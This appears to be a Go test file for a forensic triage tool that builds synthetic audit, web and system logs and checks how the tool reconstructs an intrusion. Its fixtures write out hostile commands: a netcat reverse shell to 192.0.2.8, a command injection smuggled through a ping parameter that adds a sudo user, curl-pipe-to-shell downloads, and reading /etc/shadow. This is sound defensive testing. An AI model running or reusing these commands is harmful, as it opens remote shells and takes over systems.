package triage

import (
	"cmp"
	"fmt"
	"maps"
	"slices"
	"strings"
	"testing"
	"time"

	"github.com/stretchr/testify/assert"
	"github.com/stretchr/testify/require"

	"github.com/postmortem/postmortem/internal/triage/finding"
)

// auditLog writes events as the kernel does, a second apart.
type auditLog struct {
	strings.Builder
	now    time.Time
	serial int
}

// started is a process. A session of 0 is none, and the uid of a session is its login's too unless auid is set.
type started struct {
	pid, ppid, uid, session, auid int
	setuid                        bool
	tty, exe                      string
}

func newAuditLog() *auditLog { return &auditLog{now: time.Date(2024, 3, 10, 20, 0, 0, 0, time.UTC)} }

func (a *auditLog) event(lines ...string) {
	a.now = a.now.Add(time.Second)
	a.serial++
	for _, line := range lines {
		kind, body, _ := strings.Cut(line, " ")
		fmt.Fprintf(a, "type=%s msg=audit(%d.000:%d): %s\n", kind, a.now.Unix(), a.serial, body)
	}
}

func (p started) call(number int) string {
	const unset = 4294967295
	auid, euid := unset, p.uid
	if p.session != 0 {
		auid = cmp.Or(p.auid, p.uid)
	}
	if p.setuid {
		euid = 0
	}
	return fmt.Sprintf(`SYSCALL arch=c000003e syscall=%d success=yes a0=ffffff9c ppid=%d pid=%d auid=%d uid=%d euid=%d tty=%s ses=%d exe=%q`,
		number, p.ppid, p.pid, auid, p.uid, euid, cmp.Or(p.tty, "(none)"), cmp.Or(p.session, unset), p.exe)
}

func (a *auditLog) exec(p started, args ...string) {
	p.exe = cmp.Or(p.exe, "/usr/bin/"+args[0])
	var line strings.Builder
	line.WriteString("EXECVE")
	for i, arg := range args {
		fmt.Fprintf(&line, " a%d=%X", i, arg)
	}
	a.event(p.call(59), line.String())
}

func (a *auditLog) create(p started, name string) {
	a.event(p.call(257), fmt.Sprintf("PATH item=1 name=%q nametype=CREATE", name))
}

func (a *auditLog) login(pid, uid, session int, source string) {
	a.event(fmt.Sprintf(`USER_LOGIN pid=%d uid=0 auid=%d ses=%d msg='op=login id=%d exe="/usr/sbin/sshd" addr=%s terminal=ssh res=success'`, pid, uid, session, uid, source))
}

func (a *auditLog) analyze(t *testing.T, others map[string]string) *finding.Result {
	files := map[string]string{
		"etc/passwd": "root:x:0:0::/root:/bin/bash\nwww-data:x:33:33::/var/www:/usr/sbin/nologin\nqueue:x:990:990::/opt/queue:/usr/sbin/nologin\n" +
			"ana:x:1000:1000::/home/ana:/bin/bash\nbo:x:1001:1001::/home/bo:/bin/bash\n",
		"var/log/audit/audit.log": a.String(),
	}
	maps.Copy(files, others)
	result := analyze(t, loose(t, files)).Result
	checkShape(t, result)
	return result
}

func chainOf(result *finding.Result) (chain []finding.Finding) {
	for _, step := range result.Chain {
		chain = append(chain, result.Findings[slices.IndexFunc(result.Findings, func(f finding.Finding) bool { return f.ID == step.Finding })])
	}
	return chain
}

func toldIn(findings []finding.Finding) (text string) {
	for _, f := range findings {
		text += f.Title + ". " + f.Description + "\n"
	}
	return text
}

const shellOverNetcat = "nc -e /bin/sh 192.0.2.8 53"

func request(client string, at time.Time, line string) string {
	return fmt.Sprintf("%s - - [%s] \"%s HTTP/1.1\" 200 31 \"-\" \"Mozilla/5.0\"\n", client, at.Format("02/Jan/2006:15:04:05 -0700"), line)
}

func TestTheWayInIsTheRequestAndNotTheLoginThatFollows(t *testing.T) {
	log := newAuditLog()
	for pid := range 4 {
		log.exec(started{pid: 200 + pid, ppid: 90, uid: 33}, "convert", fmt.Sprintf("%d.png", pid), "-resize", "64x64", "out.png")
	}
	requests := request("198.51.100.4", log.now, "GET /") + request("203.0.113.5", log.now, "GET /ping?host=x%3Bsudo+useradd+-G+sudo+bo") + request("198.51.100.6", log.now, "POST /cart")
	log.exec(started{pid: 300, ppid: 90, uid: 33}, "sh", "-c", "ping -c1 x;sudo useradd -G sudo bo")
	log.exec(started{pid: 301, ppid: 300, uid: 33, setuid: true}, "sudo", "useradd", "-G", "sudo", "bo")
	log.exec(started{pid: 302, ppid: 301}, "useradd", "-G", "sudo", "bo")
	log.event(`ADD_USER pid=302 uid=0 auid=4294967295 ses=4294967295 msg='op=adding user id=1001 exe="/usr/sbin/useradd" res=success'`)
	log.exec(started{pid: 303, ppid: 90, uid: 33}, "convert", "9.png", "-resize", "64x64", "out.png")
	log.exec(started{pid: 304, ppid: 90, uid: 33}, "sh", "-c", shellOverNetcat)
	log.now = log.now.Add(time.Hour)
	log.login(400, 1001, 7, "192.0.2.77")

	result := log.analyze(t, map[string]string{"var/log/nginx/access.log": requests})
	chain := chainOf(result)
	require.NotEmpty(t, chain)
	assert.Equal(t, "service_entry", chain[0].Rule)
	assert.Contains(t, result.Answers["how_compromised"].Detail, "A request from 203.0.113.5")
	assert.Contains(t, toldIn(chain), "Login as bo from 192.0.2.77")
	assert.NotContains(t, toldIn(chain), "convert", "the application's own helper")
	assert.NotContains(t, toldIn(chain), "198.51.100.")
}

func TestNoClientIsBlamedOnTimeAloneWhenSeveralWereServed(t *testing.T) {
	log := newAuditLog()
	log.exec(started{pid: 304, ppid: 90, uid: 33}, "sh", "-c", shellOverNetcat)
	result := log.analyze(t, map[string]string{"var/log/nginx/access.log": request("198.51.100.4", log.now, "POST /cart") + request("198.51.100.6", log.now, "POST /cart")})
	assert.Equal(t, finding.Compromised, result.Verdict)
	assert.NotContains(t, toldIn(result.Findings), "198.51.100.")
}

func TestAServiceThatIsNoWebServerCanBeTheWayIn(t *testing.T) {
	log := newAuditLog()
	log.exec(started{pid: 80, ppid: 1, uid: 990}, "python3", "/opt/queue/worker.py")
	log.now = log.now.Add(time.Hour)
	log.exec(started{pid: 304, ppid: 80, uid: 990}, "sh", "-c", shellOverNetcat)
	assert.Contains(t, log.analyze(t, nil).Answers["how_compromised"].Detail, "the service that runs as queue")
}

func TestALoginAfterTheFirstGraveActIsNotTheWayIn(t *testing.T) {
	log := newAuditLog()
	log.exec(started{pid: 304, ppid: 90, tty: "pts0"}, "sh", "-c", shellOverNetcat)
	log.now = log.now.Add(time.Hour)
	log.login(400, 1001, 7, "192.0.2.8")
	result := log.analyze(t, nil)
	assert.Contains(t, toldIn(chainOf(result)), "Login as bo")
	assert.Contains(t, result.Summary, "The evidence does not show how the intruder got in")
	assert.Equal(t, finding.Unknown, result.Answers["how_compromised"].Answer)
}

func TestTwoLoginsOfOneAccountAreToldApartByTheirProcesses(t *testing.T) {
	log := newAuditLog()
	log.login(400, 1000, 7, "198.51.100.1")
	log.login(500, 1000, 8, "203.0.113.9")
	log.exec(started{pid: 402, ppid: 401, uid: 1000, session: 7}, "sh", "-c", shellOverNetcat)
	log.exec(started{pid: 502, ppid: 501, uid: 1000, session: 8}, "make", "reports")
	told := toldIn(chainOf(log.analyze(t, nil)))
	assert.Contains(t, told, "Login as ana from 198.51.100.1")
	assert.NotContains(t, told, "203.0.113.9")
	assert.NotContains(t, told, "make reports")
}

func TestWhatAServerDoesEveryDayIsItsHabit(t *testing.T) {
	verdict := func(firstDay int) finding.Verdict {
		log := newAuditLog()
		for day := range 12 {
			log.exec(started{pid: 1000 + day, ppid: 90, uid: 33}, "convert", "a.png", "b.png")
			if day >= firstDay {
				log.exec(started{pid: 2000 + day, ppid: 90, uid: 33}, "whoami")
				log.exec(started{pid: 3000 + day, ppid: 90, uid: 33}, "cat", "/etc/passwd")
				log.exec(started{pid: 4000 + day, ppid: 90, uid: 33}, "crontab", "/srv/panel/jobs")
			}
			log.now = log.now.Add(24 * time.Hour)
		}
		return log.analyze(t, nil).Verdict
	}
	assert.NotContains(t, []finding.Verdict{finding.Compromised, finding.Suspicious}, verdict(0), "a control panel")
	assert.Equal(t, finding.Compromised, verdict(8), "coming back on four days makes no habit")
	assert.Equal(t, finding.Compromised, verdict(11))
}

func TestOrdinaryWaysOfBecomingRootAreNoFinding(t *testing.T) {
	user := started{pid: 402, ppid: 401, uid: 1000, session: 7, setuid: true}
	root := started{pid: 402, ppid: 401, session: 7, auid: 1000}
	for _, args := range [][]string{{"sudo", "-i"}, {"su", "-"}, {"pkexec", "bash"}, {"doas", "bash"}, {"mount", "/media/usb"}} {
		log := newAuditLog()
		log.login(400, 1000, 7, "198.51.100.1")
		log.exec(user, args...)
		log.exec(root, "bash")
		assert.NotContains(t, toldIn(log.analyze(t, nil).Findings), "without sudo", args)
	}
	log := newAuditLog()
	user.exe = "/usr/bin/pkexec"
	log.exec(user, "x")
	log.exec(root, "bash")
	assert.Contains(t, toldIn(chainOf(log.analyze(t, nil))), "ana became root without sudo")
}

func TestAPidThatPassedToAnotherProcessIsNoAncestor(t *testing.T) {
	log := newAuditLog()
	log.exec(started{pid: 700, ppid: 90, uid: 33}, "sh", "-c", "convert a.png b.png")
	log.now = log.now.Add(3 * time.Hour)
	log.exec(started{pid: 701, ppid: 700}, "sh", "-c", "useradd -r metrics")
	result := log.analyze(t, nil)
	assert.NotContains(t, toldIn(result.Findings), "www-data")
	assert.NotContains(t, []finding.Verdict{finding.Compromised, finding.Suspicious}, result.Verdict)
}

func TestAProcessOfAnotherSessionGaveNobodyRoot(t *testing.T) {
	log := newAuditLog()
	log.exec(started{pid: 700, ppid: 699, uid: 990}, "cp", "a", "b")
	log.exec(started{pid: 700, ppid: 699, session: 7, auid: 1000}, "tee", "/etc/motd")
	assert.NotContains(t, toldIn(log.analyze(t, nil).Findings), "without sudo")
}

func TestAContainerAnswersForTheHostsFilesAndNotItsOwn(t *testing.T) {
	verdict := func(name string) finding.Verdict {
		log := newAuditLog()
		log.exec(started{pid: 600, ppid: 1}, "containerd-shim-runc-v2", "-id", "3f2a")
		inside := started{pid: 610, ppid: 600, exe: "/usr/bin/python3"}
		log.exec(inside, "python3", "/setup.py")
		log.create(inside, name)
		return log.analyze(t, nil).Verdict
	}
	assert.Equal(t, finding.Suspicious, verdict("/mnt/node/root/.ssh/authorized_keys"))
	assert.Equal(t, finding.Insufficient, verdict("/etc/cron.d/app"))
	assert.Equal(t, finding.Insufficient, verdict("/build/image/etc/cron.d/app"))
	assert.Equal(t, finding.Insufficient, verdict("/root/.ssh/authorized_keys"))
}

func TestForgedAncestriesEnd(t *testing.T) {
	log := newAuditLog()
	for pid := range 3000 {
		log.exec(started{pid: 2 + pid%1000, ppid: 2 + (pid+999)%1000, uid: 33}, "sh", "-c", "true")
	}
	log.exec(started{pid: 5, ppid: 5, uid: 33}, "sh", "-c", shellOverNetcat)
	assert.Equal(t, finding.Compromised, log.analyze(t, nil).Verdict)
}

func TestAProgramGainsNoTrustByItsName(t *testing.T) {
	log := newAuditLog()
	log.exec(started{pid: 402, ppid: 401, uid: 1000, exe: "/home/ana/sudo"}, "sudo", "bash")
	log.exec(started{pid: 402, ppid: 401}, "bash")
	log.create(started{pid: 500, ppid: 499, exe: "/home/ana/dpkg"}, "/etc/ld.so.preload")
	told := toldIn(log.analyze(t, nil).Findings)
	assert.Contains(t, told, "ana became root without sudo")
	assert.Contains(t, told, "dpkg wrote /etc/ld.so.preload")
}

func TestAFloodOfFileChangesHidesNoFoothold(t *testing.T) {
	log := newAuditLog()
	writer := started{pid: 500, ppid: 499, exe: "/usr/bin/cp"}
	for n := range 100_010 {
		log.create(writer, fmt.Sprintf("/tmp/%d", n))
	}
	log.create(writer, "/etc/ld.so.preload")
	assert.Equal(t, finding.Suspicious, log.analyze(t, nil).Verdict)
}

func TestAnIntrudersDownloadIsNotFoldedIntoAnOldOne(t *testing.T) {
	log := newAuditLog()
	log.exec(started{pid: 300, ppid: 80, uid: 990}, "sh", "-c", "curl -s https://get.example.com/tool | sh")
	log.now = log.now.AddDate(0, 2, 0)
	log.exec(started{pid: 304, ppid: 80, uid: 990}, "sh", "-c", shellOverNetcat)
	log.exec(started{pid: 305, ppid: 80, uid: 990}, "sh", "-c", "curl -s https://cdn.example.net/x | sh")
	result := log.analyze(t, nil)
	assert.Contains(t, indicatorValues(result), "cdn.example.net")
	assert.NotContains(t, toldIn(chainOf(result)), "get.example.com")
}

func TestADaemonThatFetchesFromABareAddressAndRunsItIsTaken(t *testing.T) {
	verdict := func(site string) finding.Verdict {
		log := newAuditLog()
		log.exec(started{pid: 304, ppid: 80, uid: 990}, "curl", "-o", "/tmp/helper", site+"/h")
		log.exec(started{pid: 305, ppid: 80, uid: 990, exe: "/tmp/helper"}, "/tmp/helper")
		return log.analyze(t, nil).Verdict
	}
	assert.Equal(t, finding.Compromised, verdict("http://192.0.2.8"))
	assert.Equal(t, finding.Insufficient, verdict("https://static.example.org"))
	assert.Equal(t, finding.Insufficient, verdict("http://10.0.0.2"))
}

func TestTryingForRootIsNotHavingIt(t *testing.T) {
	log := newAuditLog()
	log.exec(started{pid: 304, ppid: 90, uid: 33}, "sh", "-c", shellOverNetcat)
	log.exec(started{pid: 305, ppid: 304, uid: 33}, "chmod", "u+s", "/tmp/x")
	log.exec(started{pid: 306, ppid: 304, uid: 33, setuid: true}, "sudo", "-l")
	refusal := log.now.Format(time.RFC3339) + " h sudo: www-data : user NOT in sudoers ; TTY=pts/1 ; PWD=/ ; USER=root ; COMMAND=list\n"
	result := log.analyze(t, map[string]string{"var/log/auth.log": refusal})
	assert.Contains(t, toldIn(chainOf(result)), "refused by sudo")
	assert.False(t, slices.ContainsFunc(result.Recommendations, func(r finding.Recommendation) bool { return r.Action == finding.Rebuild }))
}

func TestADaemonsOwnLogNamesWhoMadeItRunCommands(t *testing.T) {
	log := newAuditLog()
	log.exec(started{pid: 80, ppid: 1, exe: "/usr/bin/perl"}, "/usr/bin/perl", "/opt/spool/printd")
	log.event("SYSTEM_BOOT pid=95 uid=0 auid=4294967295 ses=4294967295 msg='res=success'")
	log.now = log.now.Add(time.Hour)
	line := func(text string) string { return log.now.Format(time.RFC3339) + " h " + text + "\n" }
	syslog := line("printd[80]: accepted 203.0.113.5:40112") + line("chronyd[60]: Selected source 198.51.100.4")
	log.exec(started{pid: 300, ppid: 80}, "sh", "-c", "whoami")
	log.exec(started{pid: 301, ppid: 300}, "whoami")
	log.now = log.now.Add(10 * time.Minute)
	log.exec(started{pid: 304, ppid: 80}, "sh", "-c", "useradd bo; "+shellOverNetcat)
	syslog += line("useradd[305]: new user: name=bo, UID=1001, GID=1001, home=/home/bo, shell=/bin/bash, from=none")

	result := log.analyze(t, map[string]string{"var/log/syslog": syslog})
	assert.Contains(t, result.Summary, "got in at 2024-03-10 21:00:03 UTC. 203.0.113.5 made the service printd (as root) run commands")
	assert.Contains(t, toldIn(chainOf(result)), "New account: bo")
	assert.NotContains(t, toldIn(result.Findings), "198.51.100.4")
}

func TestAnUpgradeMayStopAuditing(t *testing.T) {
	verdict := func(parent string) finding.Verdict {
		log := newAuditLog()
		log.exec(started{pid: 300, ppid: 1}, parent, "--configure")
		log.exec(started{pid: 301, ppid: 300}, "systemctl", "stop", "auditd.service")
		return log.analyze(t, nil).Verdict
	}
	assert.Equal(t, finding.Insufficient, verdict("dpkg"))
	assert.Equal(t, finding.Suspicious, verdict("perl"))
}

func TestAnApplicationThatRunsAsRootIsNoManagerOfTheHost(t *testing.T) {
	result := func(daemon string) *finding.Result {
		log := newAuditLog()
		log.exec(started{pid: 80, ppid: 1}, daemon, "app")
		log.now = log.now.Add(time.Hour)
		log.exec(started{pid: 301, ppid: 80}, "sh", "-c", "curl http://192.0.2.8/i | sh")
		return log.analyze(t, nil)
	}
	assert.Contains(t, result("java").Summary, "through the service java (as root)")
	assert.Equal(t, finding.Suspicious, result("salt-minion").Verdict)
}

func TestALoginNamesItsUIDForALogThatCameAlone(t *testing.T) {
	log := newAuditLog()
	log.event(`USER_START pid=400 uid=0 auid=1500 ses=7 msg='op=PAM:session_open acct="eve" exe="/usr/sbin/sshd" addr=192.0.2.4 terminal=ssh res=success'`)
	log.exec(started{pid: 402, ppid: 401, uid: 1500, session: 7, tty: "pts0"}, "cat", "/etc/shadow")
	assert.Contains(t, toldIn(log.analyze(t, nil).Findings), "A command of eve reads")
}
